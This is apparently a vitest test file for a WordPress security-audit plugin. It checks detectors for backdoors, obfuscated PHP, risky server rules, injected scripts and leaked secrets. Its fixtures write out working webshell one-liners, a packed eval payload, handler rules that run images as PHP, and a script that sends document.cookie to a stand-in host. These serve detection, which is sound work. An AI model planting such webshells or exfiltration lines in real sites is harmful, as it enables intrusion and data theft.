import { execFileSync } from 'node:child_process'
import { deflateRawSync } from 'node:zlib'
import { describe, expect, test } from 'vitest'
import { lacks, tools } from '../../../dev/wordpress'
import { DUMP, HASH } from '../../../dev/wordpress/ordinary-things'

/** Puts each text to a PHP expression as $text, in one process. The texts are read, never run. */
function answers(expression, texts) {
  const script = `define('ABSPATH', 1);
    require 'plugin/src/support/quiet.php';
    foreach (glob('plugin/src/evidence/*.php') as $file) require $file;
    use CareAudit\\Evidence\\{Contents, Credentials, Dump, PhpRole, ServerRules, Signatures, StoredScript};
    $contents = new Contents(new Dump('clinic.example', 'wp7'), new Credentials(['our-own-database-password']));
    $texts = array_map('base64_decode', json_decode(stream_get_contents(STDIN)));
    echo json_encode(array_map(fn ($text) => ${expression}, $texts));`
  const input = JSON.stringify(texts.map((text) => Buffer.from(text).toString('base64')))
  const flags = ['-d', 'display_errors=1', '-d', 'error_reporting=-1', '-d', 'memory_limit=64M']
  return JSON.parse(execFileSync(tools.php, [...flags, '-r', script], { input, encoding: 'utf8' }))
}

function expectEach(expression, cases) {
  const got = answers(
    expression,
    cases.map(([text]) => text),
  )
  const brief = (text) => String(text).slice(0, 200)
  expect(cases.map(([text], index) => [brief(text), got[index]])).toEqual(
    cases.map(([text, answer]) => [brief(text), answer]),
  )
}

const base64 = (text) => Buffer.from(text).toString('base64')
const percent = (text) => Buffer.from(text).toString('hex').replace(/../g, '%$&')
const codes = (text) => [...Buffer.from(text)].join(',')
const php = (cases) => cases.map(([code, answer]) => [`<?php ${code}`, answer])

describe.skipIf(lacks('php'))('what a file holds', () => {
  test('code that hands over control or hides is recognized', () => {
    const packed = base64(deflateRawSync(`system($_GET['c']);`))
    expectEach(
      'Signatures::inPhp($text)',
      php([
        [`@EVAL /**/ ( gzinflate(base64_decode('')));`, ['obfuscated']],
        [`eval('?>' . base64_decode($a));`, ['obfuscated']],
        [`$a = base64_decode($b); if ($a) { eval($a); }`, ['obfuscated']],
        [`$f = 'base' . '64_decode'; eval($f('Ow=='));`, ['obfuscated']],
        [`$name = ${'chr(97) . '.repeat(12)}'';`, ['obfuscated']],
        [String.raw`@include "\057v\141r/\167ww/.\141.\151co";`, ['obfuscated']],
        [`require_once __DIR__ . '/images/logo.png';`, ['obfuscated']],
        [`eval(gzinflate(base64_decode('${packed}')));`, ['backdoor', 'obfuscated']],
        [String.raw`\passthru(stripslashes($_COOKIE['a']));`, ['backdoor']],
        [`$_POST['f']($_POST['a']);`, ['backdoor']],
        [`include $_GET['page'];`, ['backdoor']],
        [`$c = $_REQUEST['c'] ?? ''; if ($c) shell_exec($c);`, ['backdoor']],
        [`system($_SERVER['HTTP_X_RUN']);`, ['backdoor']],
        ['echo `$_GET[c]`;', ['backdoor']],
        [`file_put_contents($_POST['name'], $_POST['text']);`, ['backdoor']],
        [`$f = $_POST['f']; $f($_POST['a']);`, ['backdoor']],
        [`eval(file_get_contents('php://input'));`, ['backdoor']],
        [`if (isset($_GET['k'])) wp_set_auth_cookie(1);`, ['backdoor']],
        [`$a = "{$b["it's"]}"; eval($_POST['a']); $c = '';`, ['backdoor']],
        [`eval(${'trim('.repeat(3000)}; eval($_POST['a']);`, ['backdoor']],
        [`// ?><?php system($_GET['c']);`, ['backdoor']],
        [`exit(system($_GET['c']));`, ['backdoor']],
        [`/* ${'x '.repeat(2e6)} */ system($_GET['c']);`, ['backdoor']],
      ]),
    )
  })

  test('honest code that comes close is not', () => {
    const honest = [
      `$header = ${'chr(0) . chr(255) . '.repeat(12)}'';`,
      `$image = base64_decode($_POST['image']);`,
      `$redis->eval($_POST['script']); curl_exec($_GET['a']);`,
      `/* eval(base64_decode($a)) */ $rule = "system($_GET[a])";`,
      `$rules = <<<TEXT\n  eval($_POST['a']);\n  TEXT;`,
      `$c = $_GET['c']; if (in_array($c, $allowed, true)) system($c);`,
      `$icon = url() . '/includes/gateways/logo.png'; $a = $_GET['a'];`,
      `$rules = [${`'eval(base64_decode(', `.repeat(30_000)}];`,
      `exit(0); ?>\nblocked: <?php eval($_POST['a']); ?>`,
      `return; ?>\nblocked: <?php eval($_POST['a']); ?>`,
      `if (in_array($_GET['tab'], ['a', 'b'], true)) { include $_GET['tab']; }`,
      `$a = "{$b["it's"]} ok"; $help = 'never use eval($_POST[x]) here';`,
      `run(); __halt_compiler(); eval($_POST['a']);`,
    ]
    expectEach('Signatures::inPhp($text)', php(honest.map((code) => [code, []])))
  })

  test('a vendor’s console may run what an administrator types', () => {
    const run = `eval(wp_unslash($_POST['code']));`
    expectEach(
      'Signatures::inPhp($text, true)',
      php([
        [`if (!current_user_can('manage_options')) return; ${run}`, []],
        [`if (current_user_can('manage_options')) { check(); ${run} }`, []],
        [run, ['backdoor']],
        [`if (current_user_can('edit_posts')) { menu(); } ${run}`, ['backdoor']],
        [`function a() { if (!current_user_can('edit_posts')) return; } ${run}`, ['backdoor']],
      ]),
    )
  })

  test('PHP is rated by what it does when requested', () => {
    expectEach('PhpRole::of($text)', [
      ['', null],
      ['<html>Nothing here</html>', null],
      ...php([
        ['// Silence is golden.', null],
        [`header($_SERVER['SERVER_PROTOCOL'] . ' 404 Not Found'); exit;`, null],
        [`\n// datastore=audit;\nexit(0);\n?>\n1:"<?php run(); ?>"`, null],
        [`exit('Access denied (403)'); __halt_compiler(); ?>\0\0`, null],
        [`__halt_compiler(); a:1:{}`, null],
        [`die ?>{"key": 1}`, null],
        [`defined('ABSPATH') || exit;`, null],
        [`return ['widths' => [1, 2]];`, null],
        [`$name = 'DejaVu'; $desc = array('Ascent' => 928);`, null],
        [
          `use Twig\\Template; class __TwigTemplate_1 extends Template { function show() { echo trim(1); } }`,
          'library',
        ],
        [`require_once 'base.php'; class Child extends Base {}`, 'library'],
        [`if (!defined('ABSPATH')) { exit; } echo date('Y');`, 'library'],
        [`add_action('init', 'start');`, 'library'],
        [`echo e($title);`, 'library'],
        [`$__env->startSection('a'); echo count($items);`, 'library'],
        ['a();'.repeat(1.9e6), 'library'],
        [`function u() {} require '../wp-load.php'; wp_set_auth_cookie($id);`, 'risky'],
        [`if (!defined('ABSPATH') && !$_GET['k']) exit; copy($_GET['a'], 'b');`, 'risky'],
        ['echo 1;', 'script'],
        ['// quiet ?><?= 1 ?>', 'script'],
        ['// quiet\rphpversion();', 'script'],
        [`require '../wp-load.php'; report();`, 'script'],
        [`move_uploaded_file($_FILES['f']['tmp_name'], 'a');`, 'risky'],
        [`require '../wp-load.php'; wp_set_auth_cookie(1);`, 'risky'],
        [`function go() { exec(read()); } go();`, 'risky'],
        [`class A { function __construct() { copy($_GET['a'], 'b'); } } new A();`, 'risky'],
      ]),
    ])
  })

  test('a tool is known by its code', () => {
    expectEach(
      'PhpRole::isTool($text)',
      php([
        ['phpinfo();', true],
        ['/** @link https://www.adminer.org/ */ trim($_GET[0]);', true],
        [`echo 'We like adminer.org';`, false],
        ['// phpinfo();', false],
        [`defined('ABSPATH') or die; phpinfo();`, false],
        [`echo 'Find an installer near you';`, false],
      ]),
    )
  })

  test('a server rule is risky only if it runs what is not a script', () => {
    expectEach('ServerRules::isRisky($text)', [
      ['AddHandler application/x-httpd-php82 .php .phtml .html', false],
      ['AuthType Basic\nRequire valid-user', false],
      ['# AddType application/x-httpd-php .jpg', false],
      [`upload_max_filesize = 64M\nauto_prepend_file = '/srv/txt.example/firewall.php'`, false],
      ['<FilesMatch "\\.php$">\nSetHandler application/x-httpd-php\n</FilesMatch>', false],
      ['<Files robots.txt>\nForceType application/x-httpd-php\n</Files>', false],
      ['RewriteCond %{HTTP_REFERER} !google\\. [NC]\nRewriteRule png$ https://a.example/no', false],
      ['RewriteCond %{HTTP_REFERER} (google|bing) [NC]\nRewriteRule .* https://a.example/', true],
      ['AddType application/x-httpd-php .abc', true],
      ['auto_prepend_file=/tmp/.cache', true],
      ['AddType application/x-httpd-php .php .pdf', true],
      ['<FilesMatch "\\.(png|gif)$">\n  SetHandler application/x-httpd-php\n</FilesMatch>', true],
      ['php_value auto_prepend_file /srv/a.ico', true],
      ['auto_append_file="data:;base64,Ow=="', true],
    ])
  })

  test('a stored script is judged once it is decoded', () => {
    const script = (code) => `<p>Hello</p><script>${code}</script>`
    const seal = '<script src="https://seal.example/s.js"></script>'
    const mail = '<a href="mailto:a@clinic.example">Write</a>'
    const away = 'location.href="https://away.example/"'
    const loader = { does: 'loader', hosts: ['seal.example'] }
    const hostile = { does: 'hostile', hosts: ['away.example'] }
    expectEach(`StoredScript::judge($text, 'clinic.example')`, [
      [seal, null],
      [`${seal}<code>eval(atob("Ow=="))</code>`, null],
      [script(`document.write(String.fromCharCode(${codes(mail)}))`), null],
      [script(`eval(unescape('${percent(`document.write('${mail}');`)}'))`), null],
      [`<script src="data:text/javascript;base64,${base64('var slides = 3')}"></script>`, null],
      [script(`document.write(unescape("${percent(seal)}"))`), loader],
      [script(`var s = '${base64(seal)}'; document.write(atob(s))`), loader],
      [JSON.stringify(script(`document.write(unescape("${percent(seal)}"))`)), loader],
      [
        script(`document.write(unescape("%3Cscript src='" + scheme + "seal.example/s.js'%3E"))`),
        loader,
      ],
      [
        script(`v = "; " + document.cookie; if (v) document.write(unescape("${percent(seal)}"))`),
        loader,
      ],
      [
        script(`decodeURIComponent(a); location.href = "https://book.example/?at=Main%20Street"`),
        null,
      ],
      [
        script(`decodeURIComponent("; " + document.cookie); open("https://a.example/?t=a%20b")`),
        null,
      ],
      [
        script(`eval(unescape('${percent(`document.write('<b style="color:red;">a</b>');`)}'))`),
        null,
      ],
      [`<img src="a" onerror="eval(atob('${base64(away)}'))">`, hostile],
      [script(`/* exchange */ eval(atob("${base64(away)}"))`), hostile],
      [script('eval(atob(text))'), { does: 'evaluated', hosts: [] }],
      [script(`eval(String.fromCharCode(${codes(away)}))`), hostile],
      [script(`eval(atob("${base64(`eval(unescape("${percent(away)}"))`)}"))`), hostile],
      [script(`window.location = atob("${base64('https://away.example/')}")`), hostile],
      [
        script(`eval(atob("${base64('new Image().src="//away.example/?"+document.cookie')}"))`),
        hostile,
      ],
    ])
  })

  const config = (password) => `<?php\ndefine( 'DB_PASSWORD', '${password}' );`
  const environment = 'APP_ENV=live\n# Mail\nSMTP_PASSWORD="k3v9-Qm2x"\n'

  test('data is judged by its first bytes', () => {
    expectEach('$contents->kindOf($text, false)', [
      [DUMP, 'backup'],
      [Buffer.from(`\ufeff${DUMP}`, 'utf16le'), 'backup'],
      ["# Backup\n/*!40101 SET NAMES utf8 */;\nINSERT INTO `x7_options` VALUES (1,'a');", 'backup'],
      [
        `INSERT INTO patients VALUES ${[...'abcdefghij'].map((it) => `('${it}@b.example')`)};`,
        'backup',
      ],
      [
        'mysqldump: [Warning] Insecure\n-- MySQL dump\nINSERT INTO `wp7audit_log` VALUES (1);',
        'backup',
      ],
      [`INSERT INTO pupils VALUES (1, 'alice@example.com');`, 'unexplained'],
      [`INSERT INTO wp_options VALUES ('example_version', 1);`, 'unexplained'],
      ['LOGIN_PASSWORD="Password"\nDB_PASSWORD=secret', 'unexplained'],
      ['{ "host": "ftp.example", "password": "k3v9-Qm2x" }', 'secrets'],
      [`ID,user_login,user_pass\n1,a,${HASH}`, 'backup'],
      ['SQLite format 3\0 CREATE TABLE `wp_users` (', 'backup'],
      [`INSERT INTO recipes VALUES (1, 'Soup');`, 'unexplained'],
      ['CREATE TABLE wp_example_options (id int);', null],
      ['How to add a page:\nINSERT INTO wp_posts VALUES (1);', null],
      [`<!DOCTYPE html><pre>\n${DUMP}\n${config('k3v9-Qm2x')}</pre>`, null],
      [config('k3v9-Qm2x'), 'secrets'],
      [config('password_here'), null],
      ['notes: our-own-database-password', 'secrets'],
      [environment, 'secrets'],
      ['DATABASE_URL=mysql://app:k3v9@db/app', 'secrets'],
      ['DB_NAME=app\nDB_PASSWORD=\nAPI_KEY=your_key_here', null],
      [`-----BEGIN PRIVATE KEY-----\n${'A'.repeat(64)}`, 'secrets'],
      [`-----BEGIN CERTIFICATE-----\n${'A'.repeat(64)}`, null],
      ['token = read();\nsecret = other();', null],
      ['[01-Dec-2026 09:00:00 UTC] PHP Warning: a', 'log'],
    ])
  })

  test('what software ships counts only if it is tied to this site', () => {
    expectEach('$contents->kindOf($text, true)', [
      [DUMP, 'unexplained'],
      [environment, 'unexplained'],
      [`${DUMP}INSERT INTO wp_options VALUES ('https://clinic.example');`, 'backup'],
      ['DB_PASSWORD=our-own-database-password', 'secrets'],
    ])
  })
})
